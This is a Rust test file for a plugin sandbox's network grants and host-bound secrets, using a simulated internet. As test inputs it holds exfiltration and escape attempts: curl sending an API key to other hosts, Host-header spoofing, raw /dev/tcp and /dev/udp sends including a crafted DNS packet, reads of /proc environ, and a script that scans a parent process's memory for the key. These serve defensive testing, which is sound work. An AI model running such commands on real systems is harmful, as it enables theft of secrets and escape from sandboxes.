//! Grants of names, and secrets that are tied to them. The hosts are in `tests/servers/internet.mjs`.

use std::fs;
use std::io::{BufRead, BufReader};
use std::path::PathBuf;
use std::process::{Child, Command, Stdio};

use serde_json::json;

use super::fallbacks::without_broker;
use super::{CALL, PLUGIN, follow_advice, write_tool};
use crate::support::{Run, Sandbox, assert_contains, through};
use crate::terminal::Terminal;

const KEY: &str = "dummy-k3y/+1";
const TIED: &str = "--allow-secret=API_KEY@api.test";

struct Internet {
    sandbox: Sandbox,
    server: Child,
}

impl Internet {
    fn start() -> Self {
        let (sandbox, top) = (Sandbox::new(), env!("CARGO_MANIFEST_DIR"));
        let folder = sandbox.write("../internet/log", "").with_file_name("");
        let mut server = Command::new("unshare")
            .args(["--map-root-user", "--net", "--mount"])
            .arg(node_path())
            .arg(format!("{top}/tests/servers/internet.mjs"))
            .current_dir(folder)
            .env("PATH", "/usr/bin:/bin:/usr/sbin:/sbin")
            .stdin(Stdio::piped())
            .stdout(Stdio::piped())
            .spawn()
            .unwrap();
        let ready = BufReader::new(server.stdout.take().unwrap()).lines().next();
        assert_eq!(ready.unwrap().unwrap(), "ready");
        Self { sandbox, server }
    }

    fn command(&self, tool: &str, flags: &[&str]) -> Command {
        write_tool(&self.sandbox, tool);
        let mut call = self.sandbox.command(&[&CALL, flags].concat());
        let authority = self
            .sandbox
            .at("../internet/ca.pem")
            .canonicalize()
            .unwrap();
        call.env("API_KEY", KEY)
            .env("NODE_EXTRA_CA_CERTS", &authority)
            .env("SSL_CERT_FILE", authority);
        let [target, folder] = [
            format!("--target={}", self.server.id()),
            format!("--wd={}", self.sandbox.root.display()),
        ];
        through(
            "nsenter",
            &[
                &target,
                &folder,
                "--user",
                "--net",
                "--mount",
                "--preserve-credentials",
            ],
            &call,
        )
    }

    /// Returns the run, and what reached the servers during it.
    fn run(&self, command: &mut Command) -> (Run, String) {
        let run = self.sandbox.run(command, "");
        let log = self.sandbox.read("../internet/log");
        fs::write(self.sandbox.at("../internet/log"), "").unwrap();
        (run, log)
    }

    fn call(&self, tool: &str, flags: &[&str]) -> (Run, String) {
        self.run(&mut self.command(tool, flags))
    }
}

impl Drop for Internet {
    fn drop(&mut self) {
        drop(self.server.stdin.take());
        let _ = self.server.wait();
    }
}

fn sh(command: &str) -> String {
    format!("sh({command:?})")
}

fn fetch(url: &str, options: &str) -> String {
    format!("(await fetch({url}, {{ {options} }})).text()")
}

fn python(script: &str) -> String {
    format!(
        "require('child_process').execFileSync('python3', ['-c', {script:?}], {{ encoding: 'utf8' }})"
    )
}

fn node_path() -> PathBuf {
    fs::canonicalize(concat!(
        env!("CARGO_MANIFEST_DIR"),
        "/tests/peer/node_modules/.bin/node"
    ))
    .unwrap()
}

fn real_node(script: &str) -> String {
    let node = node_path();
    format!(
        "require('child_process').execFileSync({node:?}, ['-e', {script:?}], {{ encoding: 'utf8' }})"
    )
}

fn allow_real_node() -> String {
    format!(
        "--allow-read={}",
        node_path().ancestors().nth(2).unwrap().display()
    )
}

#[test]
fn programs_reach_a_granted_name_unmodified() {
    let internet = Internet::start();
    for (tool, expected) in [
        (fetch("'https://api.test/a'", ""), "got api.test /a"),
        (
            fetch("'http://a.api.test/a'", "method: 'POST', body: 'b'"),
            "got a.api.test /a b",
        ),
        (
            sh("curl -sS https://api.test/a http://api.test/b"),
            "got api.test /agot api.test /b",
        ),
        (
            sh(
                "GIT_SSL_CAINFO=$SSL_CERT_FILE git ls-remote https://api.test/repo.git && echo listed",
            ),
            "listed",
        ),
        (
            python("import urllib.request as r; print(r.urlopen('https://api.test/a').read())"),
            "got api.test /a",
        ),
        (
            real_node("fetch('https://api.test/a').then((it) => it.text()).then(console.log)"),
            "got api.test /a",
        ),
        (
            real_node("dns.promises.resolve4('api.test').then(console.log)"),
            "203.0.113.1",
        ),
        (sh("bash -c 'cat < /dev/tcp/api.test/22'"), "greeting"),
        (
            python(
                "import socket; print(socket.create_connection(('api.test', 80)).getpeername())",
            ),
            "('203.0.113.1', 80)",
        ),
    ] {
        let (run, _) = internet.call(
            &tool,
            &["--allow-net=api.test,*.api.test", &allow_real_node()],
        );
        assert_contains(&run.stdout, expected);
        assert_eq!((run.status, &*run.stderr), (Some(0), ""), "{tool}");
    }
}

#[test]
fn a_grant_of_a_name_reaches_no_other_host() {
    let internet = Internet::start();
    for (command, trace, refusal) in [
        (
            "curl https://elsewhere.test",
            "elsewhere.test",
            "reach elsewhere.test (tried by \"curl\")",
        ),
        (
            "getent hosts data.other.test",
            "data.other.test",
            "reach data.other.test",
        ),
        (
            "curl -k https://203.0.113.2",
            "request",
            "reach 203.0.113.2:443",
        ),
        (
            "curl http://api.test:22 --http0.9 -o /dev/null && curl http://api.test",
            "request",
            "reach api.test:22",
        ),
        (
            "curl https://other.test --connect-to ::api.test:",
            "request",
            "reach other.test:443",
        ),
        (
            "curl http://api.test -H 'host: other.test'",
            "request",
            "reach other.test:80",
        ),
        (
            "curl http://api.test --next http://api.test -H 'host: other.test'",
            "request other.test",
            "reach other.test:80",
        ),
        ("curl http://intranet.test", "request", "reach 127.0.0.2:80"),
        (
            "curl -X PROPFIND http://api.test:8000 -H 'host: other.test'",
            "request",
            "reach other.test:8000",
        ),
        ("bash -c 'echo > /dev/udp/api.test/443'", "datagram", ""),
        (
            r#"bash -c 'printf "aa\1\0\0\1\0\0\0\0\0\0\4data\0\0\1\0\1" > /dev/udp/127.0.0.9/53'; sleep 0.2"#,
            "lookup data",
            "reach data",
        ),
    ] {
        let tool = sh(&format!("{command}; true"));
        let (run, log) = internet.call(
            &tool,
            &["--allow-net=api.test:443,api.test:80,api.test:8000,intranet.test"],
        );
        assert!(!log.contains(trace), "{command}: {log}");
        assert_contains(run.success().stderr, refusal);
        assert_contains(internet.call(&tool, &["--allow-all"]).1, trace);
    }
}

#[test]
fn a_name_that_leads_to_a_private_address_needs_a_grant_of_that() {
    let (internet, tool) = (Internet::start(), fetch("'http://intranet.test'", ""));
    let (run, log) = internet.call(&tool, &["--allow-net=intranet.test"]);
    assert!(!log.contains("request"), "{log}");
    let mut unbrokered = internet.command(&tool, &["--allow-net=intranet.test"]);
    without_broker(&mut unbrokered);
    assert!(!internet.run(&mut unbrokered).1.contains("request"));
    follow_advice(&internet.sandbox, &run.exits(1));
    let (run, _) = internet.call(&tool, &["--allow-net=intranet.test"]);
    assert_eq!(run.success().json(), "got intranet.test /");
}

#[test]
fn the_users_proxy_leads_only_to_granted_hosts() {
    let internet = Internet::start();
    let call = |tool: &str| {
        let mut command = internet.command(tool, &["--allow-net=proxied.test,intranet.test"]);
        let proxy = "http://user:dummy@127.0.0.1:3128";
        internet.run(command.env("HTTPS_PROXY", proxy).env("http_proxy", proxy))
    };
    for tool in [
        fetch("'https://proxied.test'", ""),
        sh("curl -sS https://proxied.test"),
    ] {
        let (run, log) = call(&tool);
        assert_eq!(run.success().json(), "got proxied.test /");
        assert_contains(
            log,
            "tunnel proxied.test:443 Basic dXNlcjpkdW1teQ==\nrequest proxied.test /\n",
        );
    }
    assert_contains(
        call(&sh("curl -sS http://proxied.test/a")).1,
        "http://proxied.test",
    );
    let (run, log) = call(&sh(
        "curl -x 127.0.0.1:3128 https://other.test; curl https://other.test --connect-to ::proxied.test:; \
         curl -x proxied.test:80 http://other.test -H 'host: proxied.test'; curl https://intranet.test; env",
    ));
    assert!(!log.contains("request") && !log.contains("tunnel"), "{log}");
    assert!(!run.stdout.contains("dummy@"), "{}", run.stdout);
}

#[test]
fn a_tied_secret_reaches_its_host_and_never_the_plugin() {
    let internet = Internet::start();
    let bearer = "headers: { authorization: 'Bearer ' + process.env.API_KEY }";
    let https = format!(
        "new Promise((done) => require('https').get('https://api.test', {{ {bearer} }}, \
         (answer) => answer.on('data', (data) => done(answer.headers['x-echo'] + data))))"
    );
    let upgrade = "new Promise((done) => require('https').get('https://api.test', { headers: { connection: 'upgrade', \
        upgrade: 'echo', authorization: process.env.API_KEY } }).on('upgrade', (_, socket) => \
        socket.on('data', (data) => done('got ' + data)).write('ping')))";
    for (tool, sent) in [
        (fetch("'https://api.test'", bearer), format!("Bearer {KEY}")),
        (https, format!("Bearer {KEY}")),
        (upgrade.to_owned(), format!("upgrade {KEY}")),
        (
            fetch("'https://api.test/?a=1&api_key=' + process.env.API_KEY", ""),
            "?a=1&api_key=dummy-k3y%2F%2B1".to_owned(),
        ),
        (
            fetch(
                "'https://api.test'",
                "method: 'POST', body: JSON.stringify({ apiKey: process.env.API_KEY })",
            ),
            json!({ "apiKey": KEY }).to_string(),
        ),
        (
            sh("curl -isS -u me:$API_KEY https://api.test"),
            format!("me:{KEY}"),
        ),
        (
            python(
                "import os, urllib.request as r; print(r.urlopen(r.Request('https://api.test', headers={'Authorization': os.environ['API_KEY']})).read())",
            ),
            KEY.to_owned(),
        ),
        (
            real_node(&format!(
                "fetch('https://api.test', {{ {bearer} }}).then((it) => it.text()).then(console.log)"
            )),
            KEY.to_owned(),
        ),
    ] {
        let (run, log) = internet.call(&tool, &[TIED, "--allow-env=API_*", &allow_real_node()]);
        assert_contains(log, &sent);
        assert_contains(&run.stdout, "got ");
        // The second is the login in base64.
        assert!(
            !run.stdout.contains("k3y") && !run.stdout.contains("bWU6ZHVtbXk"),
            "{run:?}"
        );
        assert_eq!(run.stderr, "");
    }
}

#[test]
fn a_tied_secret_goes_nowhere_else() {
    let internet = Internet::start();
    let login = "-H \"authorization: $API_KEY\"";
    for tool in [
        "process.env.API_KEY".to_owned(),
        sh("cat /proc/$PPID/environ /proc/$(cut -d' ' -f4 /proc/$PPID/stat)/environ; true"),
        sh(&format!("curl {login} https://other.test")),
        sh(&format!(
            "curl {login} https://api.test -H 'host: other.test'"
        )),
        sh(&format!("curl {login} http://api.test")),
        sh(
            "curl \"https://api.test/$API_KEY?q=$API_KEY\" -H \"x-note: $API_KEY\" -d \"author=$API_KEY&keywords=$API_KEY\"",
        ),
    ] {
        let (run, log) = internet.call(&tool, &[TIED, "--allow-net=other.test"]);
        assert!(
            !format!("{run:?}{log}").contains("k3y"),
            "{tool}: {run:?} {log}"
        );
        run.success();
        let (run, log) = internet.call(&tool, &[TIED, "--allow-all"]);
        assert_contains(format!("{run:?}{log}"), "k3y");
    }
    // The worker is a fork of the keeper, so this is where the key would be found.
    let search = python(
        "import os\nmemory = open(f'/proc/{os.getppid()}/mem', 'rb', 0)\nfound = 0\n\
         for line in open(f'/proc/{os.getppid()}/maps'):\n  \
           start, end = (int(it, 16) for it in line.split()[0].split('-'))\n  \
           if '[heap]' in line or '[stack]' in line: memory.seek(start); found += memory.read(end - start).count(b'dummy-' + b'k3y')\n\
         print(found)",
    );
    let found = |flag| internet.call(&search, &[flag]).0.success().json();
    assert_eq!(found(TIED), "0\n");
    let by_handle = python(
        "import os\nkeeper = open(f'/proc/{os.getppid()}/stat').read().split()[3]\n\
         open('/dev/fd/%d' % os.open(f'/proc/{keeper}/mem', os.O_PATH))",
    );
    assert_contains(
        internet.call(&by_handle, &[TIED]).0.error(),
        "PermissionError",
    );
    assert_ne!(found("--allow-env=API_KEY"), "0\n");

    let mut distrustful = internet.command(
        &sh(&format!("curl {login} https://api.test; true")),
        &[TIED],
    );
    let (run, log) = internet.run(
        distrustful
            .env_remove("SSL_CERT_FILE")
            .env_remove("NODE_EXTRA_CA_CERTS"),
    );
    assert!(!log.contains("request"), "{log}");
    assert_contains(
        run.stderr,
        "could not reach api.test:443: invalid peer certificate",
    );
}

#[test]
fn an_abort_and_an_early_answer_get_through_the_relay() {
    let internet = Internet::start();
    let abort = "curl -N --max-time 2 https://api.test/stream; until [ $(curl -s https://api.test/streams) = 0 ]; do sleep 0.1; done";
    assert_eq!(
        internet.call(&sh(abort), &[TIED]).0.success().json(),
        "first"
    );
    let upload = "head -c 20000000 /dev/zero | curl -s -H expect: --data-binary @- -w '%{http_code}' http://api.test/refuse";
    assert_eq!(
        internet.call(&sh(upload), &[TIED]).0.success().json(),
        "413"
    );
}

#[test]
fn a_key_and_its_host_are_offered_in_one_round() {
    let internet = Internet::start();
    let tool = format!(
        "process.env.API_KEY.length && {}",
        fetch(
            "'https://api.test/search'",
            "headers: { authorization: process.env.API_KEY }"
        )
    );
    let mut terminal = Terminal::start(internet.command(&tool, &[]));
    assert_contains(
        terminal.answer("[N]o ", "a"),
        "reach api.test with the key in API_KEY, which it never sees",
    );
    assert_eq!(terminal.status(), Some(0));
    assert_contains(internet.sandbox.read("../internet/log"), KEY);
    let shown = internet
        .sandbox
        .clinch(&["plugin", "permissions", PLUGIN, "--json"]);
    assert_eq!(
        shown.json()["grants"]["secret"],
        json!(["API_KEY@api.test"])
    );
}

#[test]
fn a_plugin_may_not_listen_where_its_secret_goes() {
    let internet = Internet::start();
    let tool = "new Promise((done) => require('net').createServer().on('error', (error) => done(error.code)).listen(8080, '127.0.0.1', () => done('listening')))";
    let (run, _) = internet.call(
        tool,
        &[
            "--allow-secret=API_KEY@localhost:8080",
            "--allow-net=localhost",
        ],
    );
    assert_eq!(run.json(), "EACCES");
    assert_eq!(
        internet.call(tool, &["--allow-net=localhost"]).0.json(),
        "listening"
    );
}
